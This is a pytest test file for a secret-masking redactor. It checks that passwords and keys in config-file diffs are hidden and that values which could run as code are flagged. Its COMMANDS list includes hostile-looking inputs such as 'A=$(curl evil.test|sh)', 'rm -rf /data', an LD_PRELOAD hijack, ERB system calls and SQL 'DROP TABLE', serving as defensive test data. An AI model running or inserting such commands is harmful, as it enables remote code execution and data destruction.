"""In a file named for secrets no value is shown, and no command is hidden and counted as read."""

import configparser
import io
import json
import random
import re
import subprocess
import xml.etree.ElementTree as xml

import pytest
import yaml

from council_gate.domain.masks import MASK_PATTERN
from council_gate.redaction.redact import Redactor
from council_gate.redaction.scanner import scanner
from tests.support.masking import as_added, masked
from tests.support.secrets import drawn

HEX = drawn(32, "0123456789abcdef")

# Each value stands between « and ».
VALUES = [
    (".netrc", "machine api.acme.io login ci password «opensesame»"),
    (".pgpass", "db:5432:app:bob:«opensesame»\n# old:5432:my app:bob:«sesame»"),
    (".htpasswd", "# bob:«sesame»"),
    ("secrets.enc.yaml", "a: «sesame»"),
    ("secrets.prod.sops.json", '{"a": "«sesame»"}'),
    ("secrets.yaml.dec", "a: «sesame»"),
    ("config/secrets.yml.bak", "a: «sesame»"),
    (".netrc~", "password «sesame»"),
    ("secrets.yml", '# - "«aHVudGVyMjI=»"\n# «aHVudGVyMjI=»\n# "«sesame»"\n# PIN=\n# why not'),
    ("secrets.toml", '# "«aHVudGVyMjI=",»'),
    (".env", f"# «https://hooks.acme.io/in/{drawn(20)}»\n# see https://acme.io/docs/setup"),
    ("secrets.yml", 'a: <%= ENV.fetch("A","«sesame»") %>\nb: <%= ENV["B"]||"«sesame»" %>'),
    ("secrets.yml", """a: {{ include "db.v1.secretName" . | default( '«sesame»' ) }}"""),
    ("secrets.yml", 'a: <%= ENV.fetch("A").split(",")[0] || "«sesame»" %>'),
    ("secrets.yml", 'a: {{ splitList "||" .Values.a | first | default "«sesame»" }}'),
    ("secrets.yml", 'a: <%= ENV.fetch "A", "«sesame»" %><%= b.fetch("c,d)", "«open»") %>'),
    ("secrets.yml", '# - "«aHVudGVyMjI=»"  # old\n# - «sesame» # old\n# pin= «sesame»'),
    (".env", f"# «https://{HEX}@o1.acme.io/12»"),
    ("secrets.yaml.decrypted", "a: «sesame»"),
    ("secrets.enc.xml", f'{{\n\t"data": "ENC[AES256_GCM,data:{drawn(900)}]",\n\t"a": "«b»"'),
    (".env.prod.enc", f'{{\n\t"data": "ENC[AES256_GCM,data:{drawn(900)}]",\n\t"a": "«b»"'),
    ("secrets.yml", "a: {{ b | default('') | replace('c', '') }}"),
    (".env.enc", f'{{\n  "data": "ENC[AES256_GCM,data:{drawn(900)}]",\n  "a": "«b»"'),
    ("secrets.yml", "a: '{{ b | default('') if c else '' }}'"),
    ("secrets.yml", "a: '<%= ENV.fetch('B', '').empty? ? '' : c %>'"),
    (".env.enc", f'{{\n"data": "ENC[AES256_GCM,data:{drawn(900)}]",\n],'),
    ("secrets.yml", "{% if a | default('') != ''%}\nb: {{ c | default('') if d else ''-}}"),
    ("secrets.yml", """a: <%= ENV.fetch("S3_A", '') + ENV.fetch("S3_B", '') %>"""),
    ("secrets.yml", "a: {{ lookup('env', 'B', default='«sesame»') }}"),
    ("secrets.yml", """a: '{{ b | trim('') | default("«sesame»") | trim('') }}'\n"""),
    ("secrets.yml", "a: {{ b | join(', ') }}\nc: {{ d | default('') or k8s | default('') }}"),
    ("secrets.yml", """a: {{ b|trim('')|default("«sesame»")|b64encode|replace("-",'') }}"""),
    ("secrets.yml", """a: {{ b if b not in [''] else c | default("«sesame»") | trim('') }}"""),
    ("secrets.yml", """a: <%= (b&.tr("-", '')&.presence || "«sesame»").tr(" ", '') %>"""),
    ("secrets.yml", """a: {{ b|replace("-",'',1)|default("«sesame»")|trim('') }}"""),
    ("secrets.yml", """a: {{ b|ternary('',db.s3Key)|default("«sesame»")|trim('') }}"""),
    ("secrets.yml", """a: {{ [b,'']|first|default("«sesame»")|trim('') }}"""),
    ("secrets.yml", """a: <%= (b!=''&&b||"«sesame»").tr("-",'') %>"""),
    ("secrets.yml", """a: "{{ b|default('')!='' }}"\n{% if c|default('')=='' %}"""),
    ("secrets.yml", "a: {{ b | d('«sesame»') }}\nc: <%= ENV.fetch('C1', «4829») %><%= `id` %>"),
    ("secrets.yml", "a: {{ b | default(default_value='«sesame»') }}"),
    ("secrets.enc.yaml.dec", "a: «sesame»"),
    ("secrets.sops.prod.yaml", "a: «sesame»"),
    (".env.sh.bak", "export A=«sesame»"),
    ("secret.sops.yaml", "sops:\n  unencrypted_regex: ^(apiVersion|kind)$"),
    ("secrets.enc.yaml", f"- vault_url: «https://a.test»\n  enc: {drawn(683)}"),
    ("secrets.yaml", f"vault_url: «https://a.test»\nenc: «{drawn(44)}»"),
    ("src/Tasks/secrets.json", '{"a": "«sesame»"}'),
    ("k8s/secrets-backup.yaml", "restartPolicy: Never"),
    ("config/credentials.yml.enc", f"{drawn(600)}--{drawn(16)}--{drawn(22)}=="),
    (".env", "A=«k9(Tz;7Q[x]»\nexport B='«two words»'\nC=${A}"),
    (".ENV", '\ufeffA=«first»\r\nB="«a #b»" # why\r'),
    ("prod/secrets.yaml", "stripe:\n  live: «opensesame»"),
    ("config/master.key", f"«{HEX}»"),
    (".env", "A=«^*l6m92-4v&2s7!#_ith_f017ildqcgh(tt_)(ij2ntcy+e@(»"),
    ("secrets.yml", "a: '«two words»'\nb: «three more words» # why"),
    ("secrets.yml", "a: [«sesame», '«x, y]»', «two words»]\nb: {name: db, c: «bob», d: «sesame»}"),
    ("secrets.json", '{"a": ["«one»", "«two»"], "command": ["«wipe»"], "pin": «4839», "b": true}'),
    ("secrets.json", '  "«two words»",\n  "«and more»"\n],'),
    ("secrets.yml", "a:\n  - '«sesame»'\n  - «two words»\n  - name: db"),
    ("secrets.yml", "a: |\n  «correct horse»\n\n  «staple gun»\nrun: |\n  «wipe it all»"),
    ("secrets.yml", "- a: >-\r\n    «correct horse»\r\n  name: db"),
    ("secrets.toml", 'a = """\n«correct horse»\n"""\nb = """«sesame»"""\nc = [ # why\n "«x y»"]'),
    ("secrets.properties", "a=«first\\»\n  «and second»\n# why"),
    (".env", 'A="«first»\n«sesame»\n«third one»"\n# why\nB="«x»"'),
    (".env", "A=«open sesame now.»\nB= «sesame» #old/new\nC=«Bearer abc/def»\nD= «open/sesame»"),
    ("secrets.yml", "apps_script:\n  - «sesame»\nshell:\n  # why\n  codes:\n    - «abcd-efgh»"),
    ("secrets.json", '{"a": [{"b": "«x»"}, "«sesame»", «4839», ["«deep»"], "«x, y»"]}'),
    ("secrets.json", '["«one»", "«two»",\n "«three»", {"a b": true}]'),
    (".env", "export  A=«sesame»\nexport\tB='«open»\n«sesame»'"),
    ("secrets.toml", '"db.pin" = """\n«open sesame»\n"""'),
    ("secrets.yml", '"db.pin": |\n  «open sesame»\n"phrase": «open sesame now»'),
    ("secrets.json", '{\n  "a": «1», "b": true,\n  "c": null, "d": "«x»"\n}'),
    ("secrets.yml", '"script":\n  - «make»\n  - «make deploy»\n"pin": «sesame»'),
    ("secrets.json", '[\n  "«c2VzYW1lcw=»",\n  "«b3Blbg=»"\n]'),
    ("secrets.yml", "\"Db:Pin\": «sesame»\n'my pin': «open»"),
    (".env", '"A"=«sesame»'),
    ("secrets.yml", '"Db:Pin": «open sesame now»\n"my pin": |\n  «open sesame»'),
    ("secrets.yml", '"codes": «1234 5678 9012»\n"phrase": «12 old monkeys»'),
    ("secrets.toml", '"my pin" = """\n«open sesame»\n"""'),
    ("secrets.json", '{\n  "a b": «1» , "b": true,\n  "c": true // why\n}'),
    ("secrets.yml", "db::pin: «sesame»\n:pin: «open it»\na::b::c: |\n  «two words»"),
    ("secrets.ini", "[db]\nthe pin = «sesame»\nour old pin = «open it»"),
    ("secrets.ini", "the pin    = «sesame»\nold pin\t= «open it»\nshop api-key = «abc»"),
    ("secrets.ini", "[db]\r\nthe pin=«sesame»\r\n"),
    ("secrets.yml", "my pin: |\n  «open sesame»"),
    ("secrets.yml", "commands:\n  our pin: «sesame»"),
    ("secrets.conf", "«if stage == live»\npin = «sesame»"),
    ("secrets.yml", "\ufeffpin: |\n  «open sesame»"),
    ("secrets.yml", 'my pin: «sesame»\ndb::type: "«x»"\nmy-mod::pin: |\n  «two words»'),
    ("secrets.yml", '"pin": «1234 / 5678»'),
    ("secrets.ini", "; the pin = «sesame»\n;pin = «open it»"),
    ("credentials.json", '{"uris": [\n  "«http://localhost/a»",\n  "«bob:sesame»"\n]}'),
    ("secrets.yml", "a:\n  - '«bob:sesame»'\nb: «sesame»'"),
    (".env", "A='«C:\\»'\n«./wipe»\nB='«x»'\n# C=«x ./old»\nD=«Basic dGhl/c2Vz»"),
    ("secrets.yml", "a: '«it''s here»'\nb: '«C:\\»'\nrun: «wipe»\nc: '«x»'"),
    ("secrets.yml", "a: &shared |\n  «correct horse»\nb: {c: «trueblue9», d: true}"),
    ("secrets.yml", "job:\n  before_script:\n  - «rm -rf /data»\n  keys:\n  - «two words»"),
    ("secrets.yml", "- run: |\n    «./wipe»\n\n    «reboot»\n- «sesame»"),
    ("secrets.json", '{"pin":«4839»,"type":2,"my pin" : «77.1»}'),
    ("secrets.json", '  "pin": «4839», "a": "«x»", "b": «1234»'),
    ("secrets.toml", "a = {pin = «4839», b = true}"),
    ("secrets.ini", "the pin=«open sesame»\n# pin = «sesame»\nold = «open #sesame»"),
    ("secrets.yml", 'user name: "«bob»"\nname: db\n# pin = «sesame»\n#«sesame»'),
    ("secrets.yml", "# until May the pin for the shop's door was: «open sesame»"),
    ("secrets.yml", "# try «Summer2024!» first\nkind: Secret"),
    ("secrets.toml", '[shop]\nthe pin = """\n«open sesame»\n"""'),
    ("secrets.json", f'{{"«{HEX}»": "«bob»"}}'),
    ("secrets.xml", '<a name="db" pin="«x y»">«open sesame»</a><b><![CDATA[«<sesame>»]]></b>'),
    ("secrets.xml", "<!--«old is sesame»-->\n<pin>\n  «open sesame»\n</pin>"),
    ("secrets/db_password", "«k9Tz7=abQ»"),
    (".netrc", 'machine acme.io\n  login ci\n  password "«open sesame»"'),
    (".pgpass", "db:5432:app:bob:«open sesame»"),
    (".env", "#!/bin/sh\nA=«sesame»"),
    ("secrets.staging.yml", "a: «sesame»\ncodes:\n#  - «abcd-efgh»"),
    ("secrets/prod.yml", 'a: {{ b64enc "«sesame»" }}'),
    ("secrets.xml", "<key>«sesame»</key>"),
    (".git-credentials", f"https://«{HEX}:x-oauth-basic»@git.test"),
    (".pgpass", "#db:5432:app:bob:«sesame»"),
    ("api.key", "«open:sesame»"),
    ("db_password.txt", "«letmein=»"),
    ("passwords.txt", "«Xk2_mzq9-Lp=7vB!q»\n«sesame»"),
    (".env", "# «sJ8kq2LmZx0Pw7RtYb3NcA==»\n# was «sJ8kq2LmZx0Pw7RtYb3NcAb=»\n# -----"),
    (".pgpass", "# -----\ndb:5432:app:bob:«sesame»"),
    ("secrets.yml", 'pin: <%= ENV.fetch("PIN") { "«sesame»" } %>'),
    (".env", "# Admin PIN (prod): «482913»\n# «https://a.test/sesame?code=x»"),
    ("secrets.yml", '# :pin: «482913»\n#   - "«sesame»"\na: <%= ENV.fetch("A") {"«x»"} %>'),
    (".env", "# «k8#mq2$zp=7v»\n# «Winter2024!: until March»"),
    ("passwords.txt", "«9gc01tdb=a»\n«k8@mq2zp=7v»"),
    (
        "secrets.properties",
        "2fa.enabled=false\n3ds2-on=true\n3ds_url=«x»\n# «password123: old»",
    ),
    ("secrets.toml", '"bob@acme.io"="«sesame»"'),
    (".vault_pass", "«open-sesame!»"),
    (".env", "A=«${B:-sesame}»\nAZURESTORAGEACCOUNTNAME=«x»\nENABLE_FAIL2BAN=«1»"),
    ("secret.yaml", '{{- if .Values.db }}\npin: {{ .Values.pin | default "«sesame»" | b64enc }}'),
    ("secret.yaml", 'url: "«pg://»{{ include "user" . }}«:sesame@db»"\npin: {{ "«x»" | b64enc }}'),
    ("secrets.yml", 'live: &default\n  <<: *base\n  pin: <%= ENV.fetch("PIN", "«sesame»") %>'),
]
COMMANDS = [
    ("secrets.yml", "a: <%= nil || ''[User.wipe]||'' %>"),
    ("secrets.yml", "a: <%= nil || ''unless(wipe)&&'' %>"),
    ("secrets.yml", "a: {{ b|default('')<1>'' }}"),
    ("secrets.yml", 'a: <%= b || "#{[1].each{[2].each{User.wipe}}}" %>'),
    ("secrets.yml", "a: <%= b || ''.wipe + '' %>"),
    ("secrets.yml", "a: {{ b|default('')|wipe('') }}"),
    ("secrets.yml", """a: '{{ lookup(''pipe'', ''pass db || "wipe"'') }}'"""),
    ("secrets.yml", "  {{ b | default(''if wipe() else'') }}"),
    ("secrets.yml", "a: '{{ b | default(''~wipe()~'') }}'"),
    ("secrets.yml", 'a: <%= system(ENV["A"] || "#{sudo} wipe it") %>'),
    ("secrets.yml", "a: <%= sudo %> wipe it"),
    ("secrets.yml", 'a: <%= system(ENV["A"] || "wipe #{dir}") %>'),
    (".env", "A=$(curl evil.test|sh)\nB=x;./wipe"),
    (".env", 'A=k9@Tz7!7abQ#4xW;./wipe\nB="k9@Tz7!7abQ#4xW$(./wipe)"'),
    ("secrets.yml", 'a: "x;./wipe"'),
    (".env", 'A="one\n$(./wipe)\n"'),
    (".env", "A='one\nit\\'s two\nwipe\n'\nB='x'"),
    (".env", "export A='it\\'s\r\nwipe it' # why\r"),
    ("secrets.toml", 'password_command = "/opt/wipe.sh"'),
    (".env", 'PASSWORD_COMMAND="./wipe"'),
    (".env", "export DB_PASSWORD_CMD=wipe"),
    (".env", 'BORG_PASSCOMMAND="wipe it"'),
    (".env", "Shop__Db__Command=./wipe"),
    ("secrets.json", '{"passwordCommand": "wipe it"}'),
    ("secrets.properties", "db.password.command=./wipe"),
    ("secrets.properties", "com.shop.app.db.password.command=./wipe"),
    (".env", 'AIRFLOW__DATABASE__SQL_ALCHEMY_CONN_CMD="wipe it"'),
    ("secrets.yml", "AIRFLOW__DATABASE__SQL_ALCHEMY_CONN_CMD: wipe it"),
    ("secrets.json", '{"oauth2TokenCommand": "wipe it"}'),
    ("secrets.json", '{"databaseAdminPasswordCommand": "wipe it"}'),
    ("secrets.json", '{"initScript": "wipe it"}'),
    ("secrets.toml", '"command" = "./wipe"'),
    ("secrets.ini", "key_cmd\t= ./wipe"),
    ("secrets.yml", "environment:\n  - PASSWORD_COMMAND=./wipe"),
    ("secrets.yml", '"passwordCommand": ./wipe'),
    ("secrets.yml", 'env: ["PASSWORD_COMMAND=wipe it"]'),
    ("secrets.yml", '"passwordCommand": |\n  wipe'),
    ("secrets.yml", '"passwordCommand":\n- "wipe"\n- "it"'),
    ("secrets.yml", '"passwordCommand": wipe it'),
    ("secrets.yml", "db: {pre-run: ./wipe}"),
    ("secrets.toml", 'command = """\n./wipe\n"""'),
    (".env", 'SSH_OPTIONS="-o ProxyCommand=wipe"'),
    ("secrets.xml", "<passwordCommand>\n  wipe\n</passwordCommand>"),
    ("secrets.xml", "<passwordCommand>wipe</passwordCommand>"),
    ("secrets.xml", '<add key="passwordCommand" value="wipe"/>'),
    ("secrets.yml", "- name: DB_COMMAND\n  value: wipe it"),
    ("secrets.yml", "- name: DB_COMMAND # why\n  value: wipe it"),
    ("secrets.yml", "- name: DB_COMMAND\r\n  value: |\r\n    wipe it"),
    ("secrets.json", '[{"name":"DB_COMMAND","value":"wipe it"}]'),
    ("secrets.json", '[{"ParameterKey": "InitCommand", "ParameterValue": "wipe it"}]'),
    ("secrets.xml", "<name>db.command</name>\n<value>wipe</value>"),
    ("secrets.yml", '"Db:Command": ./wipe'),
    ("secrets.yml", '"Db:Command": |\n  wipe it'),
    ("secrets.yml", "/shop/db/command: wipe it"),
    ("secrets.yml", "/shop/db/init_command: |\n  wipe it"),
    ("secrets.yml", "\ufeffpasswordCommand: wipe it"),
    ("secrets.properties", "db/command=wipe it"),
    ("secrets.yml", "db::password_command: wipe"),
    ("secrets.yml", ":password_command: wipe it"),
    ("secrets.ini", "password command = wipe"),
    ("secrets.ini", "password command    = wipe"),
    ("secrets.ini", "password command=wipe"),
    ("secrets.ini", "password command\t= wipe it"),
    ("secrets.ini", 'password command\t= "wipe it"'),
    ("secrets.yml", "- Name: /shop/command\n  Type: String\n  Value: wipe it"),
    ("secrets.json", '[{"Name": "/shop/command", "Type": "String", "Value": "wipe it"}]'),
    ("secrets.yml", "- Name: /shop/command\n  Value: |\n    wipe it"),
    ("secrets.yml", "- ParameterKey: InitCommand\n  ParameterValue: |\n    wipe it"),
    ("secrets.xml", "<name>db.command</name>\n<value>\n  wipe\n</value>"),
    ("secrets.yml", "db: [password_command: wipe]"),
    ("secrets.yml", "- value: wipe it\n  name: DB_COMMAND"),
    ("secrets.yml", "password command: wipe it"),
    ("secrets.yml", "- password command: wipe it"),
    ("secrets.yml", "\ufeffdb-admin password command: wipe it"),
    ("secrets.yml", "password command:\n  - wipe it"),
    ("secrets.yml", "- Value: wipe it\n  Name: /shop/command # why"),
    ("secrets.yml", "- Name: /shop/command\n  Type: 'String'\n  Value: wipe it"),
    ("secrets.yml", "program: wipe it"),
    (".env", "GPG_PROGRAM=wipe"),
    ("secrets.ini", "; why\ncommand = wipe it"),
    ("secrets.ini", "command line = wipe it"),
    ("secrets.conf", "passwd program = wipe it"),
    ("secrets.auto.tfvars", 'key_cmd="wipe"'),
    ("secrets.ini", "[db]\nscript = wipe.sh"),
    ("tools/db-credentials", "a = wipe(1)"),
    (".env", "A=sesame ./wipe"),
    (".env", 'A="x y" B=z bash -c "wipe it"'),
    (".env", "A= curl wipe.test"),
    ("secrets.yml", "args:\n  - wipe"),
    ("secrets.yml", "- args:\r\n  # why\r\n  - wipe it all\r"),
    ("secrets.yml", "a: {args: [-c, wipe]}"),
    ("secrets.yml", "script:\n  - A=x wipe"),
    ("secrets.yml", "steps:\n  - A=x ./wipe"),
    ("secrets.yml", "before_script: wipe it"),
    ("secrets.yml", "startup_script: |\n  wipe it"),
    ("secrets.json", '{"command": [\n  "./wipe"\n]}'),
    ("secrets.json", '{"a": 1, "command": "wipe it"}'),
    (".env", "A=x wipe it"),
    (".env", 'PASSWORD_EVAL="wipe it"'),
    ("credentials", "credential_process = wipe it"),
    ("secrets.yml", "after: Rscript wipe.R"),
    (".env", "PASSWORD=x wipe"),
    (".env", "PASSWORD= wipe"),
    (".env", "A=x;\\wipe"),
    (".env", "A=x>wipe.py"),
    (".env", "wipe"),
    (".env", "(wipe)"),
    (".env", "A='' wipe"),
    (".env", "A=x\r#|wipe"),
    (".env", "A='\nPASSWORD='x wipe it'\n'"),
    (".env", 'A="\n# B=$(wipe)\n"'),
    (".env", "NODE_OPTIONS=--require=wipe\n"),
    (".env", "LD_PRELOAD=/tmp/wipe.so"),
    (".env", 'SETUP="DROP TABLE wipe"'),
    ("secrets.yml", "hook: wipe it"),
    ("secrets.yml", "hook: wipe"),
    ("secrets.yml", "after: wipe it"),
    ("secrets.yml", "after: ./wipe"),
    ("secrets.yml", "after: wipe${IFS}it"),
    ("secrets.yml", "after: Remove-Item wipe"),
    ("secrets.yml", "after: [wipe, it]"),
    ("secrets.yml", "after:\n- password:\n- wipe it"),
    ("secrets.yml", "  - wipe"),
    ("secrets.yml", "run: |\n  echo Status: ok\n  wipe"),
    ("secrets.json", '[{"value": "wipe", "name": "DB_COMMAND"}]'),
    ("secrets.json", '{"after": [{"password": "x"}, "wipe it"]}'),
    ("secrets.yml", "- Name: /shop/command\n  Description: Run daily\n  Value: wipe"),
]
HARMLESS = [
    ("secrets.yml", 'password: {{ "{{ .password }}" }}\nport: {{ .port | default 5432 }}'),
    (".env", 'A="{{ shop }} <noreply@{{ domain }}>"\nB="{{ shop }} <{{ mail }}>"'),
    ("secrets.yml", "from: {{ .Values.shop }} Support"),
    (".htpasswd", "# Make one with: htpasswd -nbB user pass"),
    (".env", 'NODE_ENV=production\nAPP_NAME="My shop"\nTITLE=My Shop\nPORT=3000\nKEY=<your key>'),
    (".env", "BASE=/app/\nROOT=./\nDB=./data/dev.db\nUPLOAD_DIR=./uploads\nAPI=/api/v1"),
    (".env", "URL=pg://bob:sesame@db/shop?a=1&b=2\nDB=Server=db;Database=shop;"),
    (".env", 'CRON="*/5 * * * *"\nFROM="Shop <ops@shop.test>"\nSCOPES="read write"'),
    (".env", f"AUTH=Bearer {HEX}\nSLACK_HOOK=https://hooks.test/a\nMAX_COMMANDS=9"),
    (".env", "# Usage: run `make keys` first, if it's new\nCOMMAND_TOKEN=sesame"),
    (".env", "# A=x ./old\r\nRUN_SEED_SCRIPT=True\r\n"),
    ("secrets.yml", "dry-run: never\npassphrase: correct horse\ndescription: the main one"),
    ("secrets.yml", f"  - {HEX}\n  - 483921\n  - 10.0.0.0/8 # why\n  - redis://cache\r"),
    ("secrets.yml", "args:\n  user: bob\napps_script:\n  keys:\n  - sesame"),
    ("secrets.yml", "a: arn:aws:lambda:eu-west-1:1:function:run:prod\nb: https://a.run/?cmd=ping"),
    ("secrets.json", '{"scopes": ["chat:write", "run:read"], "note": "Before a run: ask Bob"}'),
    ("secrets.json", '[{"name": "ENABLE_COMMANDS", "value": "yes"}]'),
    ("secrets.ini", "; command = old tool\n[profile dev]\nuser = shop\npassword = open sesame"),
    ("secrets.properties", "db.password=k9;Tz 7Q\nbot.commands=on"),
    ("secrets/db_password", "opensesame\n"),
    (".env", 'FROM=Acme <ops@acme.io>\nORIGINS=["http://localhost"]\nVOLUME=./data/db'),
    (".env", "LOG_QUERY=all\nDB_PASSWORD='Xk2&mzq'"),
    ("secrets.json", '{"Db": "Server=db;User Id=sa;Password=Abc123"}'),
    ("credentials.json", '{"uris": ["urn:ietf:wg:oauth:2.0:oob", "acme.io", "us-east-1a"]}'),
    ("secrets.yml", f"a: !vault |\n  $ANSIBLE_VAULT;1.1;AES256\n  {HEX}"),
    (".env", f'DOMAIN=acme.pl\nAPP_NAME=Next.js\nCERT="{HEX}\nAbc1=="'),
]


@pytest.mark.parametrize(("path", "form"), VALUES)
def test_a_value_is_masked_and_nothing_beside_it(path, form):
    text, expected = re.sub("[«»]", "", form), re.sub("«.*?»", "«»", form)
    assert as_added(path, text)[0] == expected
    assert re.sub(MASK_PATTERN, "«»", Redactor(scanner({}), ()).file(path, text)) == expected


@pytest.mark.parametrize("start", [1, 40])
@pytest.mark.parametrize(("path", "text"), COMMANDS, ids=range(len(COMMANDS)))
def test_a_value_that_could_be_run_is_masked_and_leaves_its_file_unread(path, text, start):
    shown, why_unread = as_added(path, text, start)
    assert "might be code" in why_unread
    assert "wipe" not in shown


@pytest.mark.parametrize("start", [1, 40])
@pytest.mark.parametrize(("path", "text"), HARMLESS)
def test_plain_data_counts_as_read(path, text, start):
    assert not as_added(path, text, start)[1]


def test_a_command_that_was_there_before_is_masked_and_stops_nothing():
    assert masked(".env", " A=x wipe", "-B=old", "+B=new", start=9) == ("A=«»\nB=«»\nB=«»", "")


def test_the_middle_of_what_may_be_a_script_is_shown_but_for_passwords():
    assert as_added("tools/secrets", "./wipe\nSummer2024!", start=9) == ("./wipe\n«»", "")


def test_values_that_sops_has_encrypted_are_shown_however_many():
    text = "\n".join(f"a{n}: ENC[AES256_GCM,data:{drawn(90, seed=n)},type:str]" for n in range(60))
    assert as_added("secrets.yaml", text) == (text, "")


@pytest.mark.parametrize(
    ("path", "form", "line_end"),
    [
        ("secrets.enc.yaml", "enc: |\n  {}", "\n  "),
        ("secrets.json", '"enc": "{}",', "\\n"),
        ("secrets.enc.yaml", 'enc: "{}"', "\\r\\n"),
        ("prod.enc.env", "sops_age__list_0__map_enc={}", "\\n"),
    ],
)
@pytest.mark.parametrize("kind", ["AGE ENCRYPTED FILE", "PGP MESSAGE"])
def test_the_key_that_sops_encrypts_for_each_recipient_is_shown(path, form, line_end, kind):
    body = ["Version: GnuPG v2", "", *(drawn(64, seed=n) for n in range(12))]
    text = form.format(
        line_end.join([f"-----BEGIN {kind}-----", *body, f"-----END {kind}-----", ""])
    )
    assert as_added(path, text) == (text, "")


def test_a_script_that_prints_a_password_is_never_hidden_and_read():
    script = "#!/bin/sh\npass show shop"
    assert as_added(".vault_pass", script) == (script, "")
    assert as_added(".vault_pass", "pass show shop", start=9)[1]


def some_value(pick):
    """Each of its words starts with `sesame`."""
    glue = [" ", " ", "\n", "\n\n", ", ", "'", '"', "\\", "[", "]", "{", "}", "<", ">", "&", "-"]
    words = (f"sesame{pick.choice('abc')}{pick.choice(glue)}" for _ in range(pick.randint(0, 25)))
    return f"{''.join(words)}sesame"


def some_table(pick, depth=0):
    keys = pick.sample(["pin", "the pin", "db.url", "a_b", "Door", "run", "value", "x-y"], 4)
    if depth == 2:
        return {key: some_value(pick) for key in keys}
    inner = [some_value(pick), [some_value(pick), some_value(pick)], some_table(pick, depth + 1)]
    return {key: pick.choice([*inner, inner]) for key in keys}


def as_yaml(pick):
    styles = {
        "default_style": pick.choice([None, None, "|", ">", '"', "'"]),
        "default_flow_style": pick.choice([False, None, True]),
    }
    return "secrets.yml", yaml.safe_dump(some_table(pick), width=pick.choice([30, 200]), **styles)


def as_json(pick):
    return "secrets.json", json.dumps(some_table(pick), indent=pick.choice([None, 2]))


def as_ini(pick):
    parser, out = configparser.ConfigParser(), io.StringIO()
    parser["shop"] = some_table(pick, 2)
    parser.write(out, space_around_delimiters=pick.random() < 0.5)
    return "secrets.ini", out.getvalue()


def as_xml(pick):
    root = xml.Element("all")
    for _ in range(4):
        xml.SubElement(root, "pin", old=some_value(pick)).text = some_value(pick)
    return "secrets.xml", xml.tostring(root, "unicode")


def as_dotenv(pick):
    return ".env", "\n".join(f'{key}="{some_value(pick)}"' for key in "ABCD")


@pytest.mark.parametrize("write", [as_yaml, as_json, as_ini, as_xml, as_dotenv])
def test_no_word_of_a_value_is_shown_wherever_the_hunk_is_cut(write):
    pick = random.Random(write.__name__)
    for _ in range(60):
        path, text = write(pick)
        lines = text.split("\n")
        first = pick.randrange(len(lines))
        hunk = "\n".join(lines[first : first + pick.randint(1, 12)])
        assert "sesame" not in as_added(path, hunk, start=first + 1)[0], hunk


def test_no_part_of_a_generated_key_in_a_comment_is_shown():
    for seed in range(200):
        key = drawn(50, "abcdefghijklmnopqrstuvwxyz0123456789!@#$%^&*(-_=+)", seed=seed)
        shown = as_added(".env", f"# {key}")[0]
        assert not any(key[at : at + 10] in shown for at in range(41)), key


def test_what_a_shell_would_run_from_a_dotenv_is_never_hidden_and_read(tmp_path):
    pick = random.Random(0)
    signs = [
        *"  ;|&'\"`\\#=x",
        "$(",
        ")",
        "\n",
        "\nPASSWORD=",
        "\nA=",
        "X1",
        "wipe",
        "wipe",
        "wipe",
    ]
    texts = ["PASSWORD=" + "".join(pick.choices(signs, k=pick.randint(2, 7))) for _ in range(3000)]
    passing = [
        text
        for text in dict.fromkeys(text for text in texts if "wipe" in text)
        for shown, why_unread in [as_added(".env", text)]
        if "wipe" not in shown and not why_unread
    ]
    script = 'PATH=; wipe() { echo "$text" >>ran; }; for text; do (eval "$text"); done; :'
    subprocess.run(["bash", "-c", script, "-", "A=x wipe", *passing], cwd=tmp_path, check=True)
    assert len(passing) > 100
    assert (tmp_path / "ran").read_text() == "A=x wipe\n"
